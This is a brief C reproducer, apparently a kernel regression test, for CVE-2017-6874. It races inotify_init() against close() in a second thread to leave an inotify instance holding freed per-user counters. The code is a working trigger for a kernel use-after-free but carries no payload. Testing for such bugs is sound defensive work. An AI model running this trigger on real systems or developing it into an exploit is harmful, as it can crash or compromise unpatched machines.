// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2017-6874. inotify_init() finds a user's counters after close() has dropped the last
// reference, and before it has unlinked them. The new instance is left with freed counters.
#include <err.h>
#include <pthread.h>
#include <sys/inotify.h>
#include <unistd.h>

static int first, second;

static void *opener(void *unused)
{
	second = inotify_init();
	return NULL;
}

int main(void)
{
	pthread_t thread;

	// Credentials hold the counters of the real user only.
	if (seteuid(1234))
		err(2, "seteuid");
	first = inotify_init();
	if (first < 0)
		err(2, "inotify_init");
	if (pthread_create(&thread, NULL, opener, NULL))
		errx(2, "pthread_create");
	close(first);
	pthread_join(thread, NULL);
	close(second);
	return 0;
}
